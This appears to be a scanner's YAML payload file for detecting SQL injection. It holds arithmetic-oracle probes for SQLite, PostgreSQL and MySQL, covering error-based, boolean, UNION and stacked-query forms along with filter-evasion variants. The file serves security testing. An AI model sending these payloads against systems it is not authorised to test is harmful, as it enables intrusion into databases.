# A condition is a*b=guess. "X AND condition OR condition" gives every row or none, whatever X matches.
name: SQL injection
honest: "1"
groups:
  # A true condition raises an error, which shows even where no row does.
  - oracle: truth
    payloads:
      SQLite error in a string: "~{honest}'||abs(-9223372036854775807-(~{a}*~{b}=~{guess}))||'"
      SQLite error in a number: "~{honest}+abs(-9223372036854775807-(~{a}*~{b}=~{guess}))"
      SQLite error in a list: "~{honest},abs(-9223372036854775807-(~{a}*~{b}=~{guess}))"
      PostgreSQL error in a string: "~{honest}'||1/(~{a}*~{b}-~{guess})||'"
      PostgreSQL error in a number: "~{honest}+1/(~{a}*~{b}-~{guess})"
      PostgreSQL error in a list: "~{honest},1/(~{a}*~{b}-~{guess})"
      PostgreSQL error after an insert: "~{honest}');SELECT 1/(~{a}*~{b}-~{guess})-- z"
      MySQL error in a string: "~{honest}'+exp(709+(~{a}*~{b}=~{guess}))+'"
      MySQL error in a number: "~{honest}+exp(709+(~{a}*~{b}=~{guess}))"

  - oracle: truth
    payloads:
      arithmetic alone: "~{honest}-~{a}*~{b}+~{guess}"
      concatenation alone: "~{honest}'||substr('zq',1,abs(~{a}*~{b}-~{guess}))||'"
      balanced quotes: "~{honest}' AND ~{a}*~{b}=~{guess} OR ~{a}*~{b}=~{guess} AND 'z' LIKE 'z"
      balanced double quotes: '~{honest}" AND ~{a}*~{b}=~{guess} OR ~{a}*~{b}=~{guess} AND "z" LIKE "z'
      quotes and brackets: "~{honest}'AND(~{a}*~{b}=~{guess})OR(~{a}*~{b}=~{guess})AND'z'LIKE'z"
      no equals sign: "~{honest}' AND ~{a}*~{b} IN (~{guess}) OR ~{a}*~{b} IN (~{guess}) AND 'z' LIKE 'z"
      closing bracket: "~{honest}') AND ~{a}*~{b}=~{guess} OR ~{a}*~{b}=~{guess} -- z"
      two closing brackets: "~{honest}')) AND ~{a}*~{b}=~{guess} OR ~{a}*~{b}=~{guess} -- z"
      balanced bracket: "zq') OR ~{a}*~{b}=~{guess} OR 'z'=('y"
      AND alone in a string: "~{honest}' AND ~{a}*~{b}=~{guess} -- z"
      AND alone in a number: "~{honest} AND ~{a}*~{b}=~{guess}"
      OR alone in a string: "zq' OR ~{a}*~{b}=~{guess} OR 'z'='y"
      OR alone in a number: "0 OR ~{a}*~{b}=~{guess}"
      second quote: "~{honest}'' AND ~{a}*~{b}=~{guess} OR ~{a}*~{b}=~{guess} -- z"
      backslash before the quote: "~{honest}\\' AND ~{a}*~{b}=~{guess} OR ~{a}*~{b}=~{guess} -- z"
      full-width quote: "~{honest}\uff07 AND ~{a}*~{b}=~{guess} OR ~{a}*~{b}=~{guess} -- z"
      quote encoded twice: "~{honest}%27 AND ~{a}*~{b}=~{guess} OR ~{a}*~{b}=~{guess} -- z"
      MySQL operators: "~{honest}'&&~{a}*~{b}=~{guess}||~{a}*~{b}=~{guess}#"
      quoted column: '~{honest}",1/(~{a}*~{b}-~{guess}),abs(-9223372036854775807-(~{a}*~{b}=~{guess})) -- z'

  - oracle: truth
    forms:
      "": {}
      mixed case between comments: {replace: {AND: aNd, OR: oR, " ": /**/}}
      line breaks: {replace: {" ": "\n"}}
      nested keywords: {replace: {AND: AANDND, OR: OORR}}
    payloads:
      number: "~{honest} AND ~{a}*~{b}=~{guess} OR ~{a}*~{b}=~{guess}"
      string and comment: "~{honest}' AND ~{a}*~{b}=~{guess} OR ~{a}*~{b}=~{guess}--\tz"

  - oracle: value
    forms:
      in a string: "~{honest}' ~{payload} -- z"
      in a number: "~{honest} ~{payload} -- z"
    payloads:
      union of one column: "UNION SELECT CAST(~{a}*~{b} AS char(10))"
      union of two columns: "UNION SELECT CAST(~{a}*~{b} AS char(10)),NULL"
      union of three columns: "uNiOn aLl sElEcT NULL,CAST(~{a}*~{b} AS char(10)),NULL"
      second statement: "; SELECT ~{a}*~{b},~{a}*~{b}"
      PostgreSQL error message: "AND 1=CAST('z'||(~{a}*~{b}) AS int)"
      MySQL error message: "AND extractvalue(1,concat(0x7e,~{a}*~{b}))"

  - oracle: value
    payloads:
      value joined to a string: "~{honest}'||(~{c}+~{d})||'"
      value joined to a double-quoted string: '~{honest}"||(~{c}+~{d})||"'
